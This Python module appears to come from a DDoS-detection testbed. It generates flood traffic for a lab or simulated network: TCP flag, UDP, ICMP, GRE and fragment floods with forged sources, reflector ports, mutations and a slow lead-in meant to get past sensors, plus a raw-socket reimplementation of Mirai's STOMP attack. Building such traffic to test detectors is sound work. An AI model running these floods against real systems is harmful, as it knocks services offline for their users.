"""Floods as packet rows, for the lab's wires or the simulated switch."""

import socket
import time
from dataclasses import dataclass

import dpkt
import numpy as np
from numpy.typing import NDArray

from controller.rules import Network
from detector import packets as p
from detector.mutations import mutate_packets
from detector.packets import Packets
from scenarios.traffic.frames import load_kernels, send, set_address, timed_frames, transmit
from scenarios.traffic.recipe import Endpoint, at, recipe
from topologies.lab.isolation import Job
from topologies.nodes import Host

TCP_FLAGS = {"syn": p.SYN, "ack": p.ACK, "synack": p.SYN | p.ACK, "rst": p.RST, "fin": p.FIN}
GRE = 47
ECHO_REQUEST = {4: 8, 6: 128}
FIRST_PORT, PORTS = 1024, 65536 - 1024


@dataclass(frozen=True, slots=True)
class Flood:
    kind: str  # a key of TCP_FLAGS, "udp", "icmp", "gre" or "fragment"
    rate: float  # packets a second
    count: int
    port: int | None = 80  # None: any
    size: int = 0  # IP length; at least the headers
    flows: int | None = None  # how many 5-tuples take turns; None: a new one for each packet
    source_port: int | None = None  # a reflector's
    sources: Network | None = None  # forge addresses from here
    spread: int = 1  # aim at this many addresses, from the target's upwards
    calm: int = 0  # this many packets come first, at a sensor's pace
    mutation: int | None = None  # a key of detector.mutations.MUTATIONS
    seed: int = 0

    def packets(self, source: Endpoint, target: Endpoint) -> Packets:
        """The flood, with times that count from zero."""
        rng = np.random.default_rng(self.seed)
        flows = self.flows or self.count
        rows = p.blank(flows)
        set_address(rows, "src", self.sources[0] if self.sources else source.address)
        set_address(rows, "dst", target.address)
        if self.sources:
            room = min(self.sources.num_addresses, 1 << 32)
            rows["src_lo"] += rng.choice(room, flows, replace=flows > room).astype(np.uint64)
        step = rng.integers(self.spread, size=flows, dtype=np.uint64)
        rows["dst_lo"] += step
        rows["src_mac"], rows["dst_mac"] = source.mac, target.mac + step
        self._set_transport(rows, target.version, rng)
        rows = rows[np.arange(self.count) % flows]
        if self.kind in TCP_FLAGS:
            rows["seq"] = rng.integers(1 << 32, size=self.count)
            rows["ack"] = rng.integers(1 << 32, size=self.count) * (rows["flags"] & p.ACK > 0)
        gaps_s = np.full(self.count, 1 / self.rate)
        gaps_s[1 : self.calm + 1] = rng.uniform(0.05, 0.25, self.calm)
        rows["time"] = np.cumsum(gaps_s) - gaps_s[0]
        return mutate_packets(rows, self.mutation, rng) if self.mutation else rows

    def _set_transport(self, rows: Packets, version: int, rng: np.random.Generator) -> None:
        rows["header"] = (20 if version == 4 else 40) + (20 if self.kind in TCP_FLAGS else 8)
        rows["size"] = np.maximum(rows["header"], self.size)
        if self.kind == "icmp":
            rows["protocol"] = p.ICMP if version == 4 else p.ICMPV6
            rows["flags"] = ECHO_REQUEST[version]
        elif self.kind == "gre":
            rows["protocol"] = GRE
        elif self.kind == "fragment":
            rows["protocol"], rows["fragment"] = p.UDP, p.LATER_FRAGMENT
        else:
            rows["protocol"] = p.UDP if self.kind == "udp" else p.TCP
            rows["flags"] = 0 if self.kind == "udp" else TCP_FLAGS[self.kind]
            ports = rng.choice(PORTS, (2, len(rows)), replace=2 * len(rows) > PORTS) + FIRST_PORT
            rows["sport"], rows["dport"] = self.source_port or ports[0], self.port or ports[1]


def flood(source: Host, target: Endpoint, shape: Flood) -> Job[NDArray[np.float64]]:
    load_kernels()
    return send(source, shape.packets(at(source, target.version), target))


@recipe
def stomp(source: Host, target: Endpoint, *, rate: float, count: int, port: int) -> None:
    """Mirai's STOMP, in IPv4: a real handshake, and a second later data that overlaps itself."""
    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_TCP) as ear:
        ear.settimeout(5)
        with socket.create_connection((str(target), port), timeout=5) as opened:
            answer = dpkt.ip.IP(ear.recv(p.MTU)).tcp
            shape = Flood("ack", rate, count, port, 808, 1, opened.getsockname()[1])
            rows = shape.packets(at(source), target)
            rows["seq"], rows["ack"] = answer.ack + np.arange(count), (answer.seq + 1) % (1 << 32)
            rows["flags"] |= p.PSH
            time.sleep(1)
            transmit(source, timed_frames(rows))
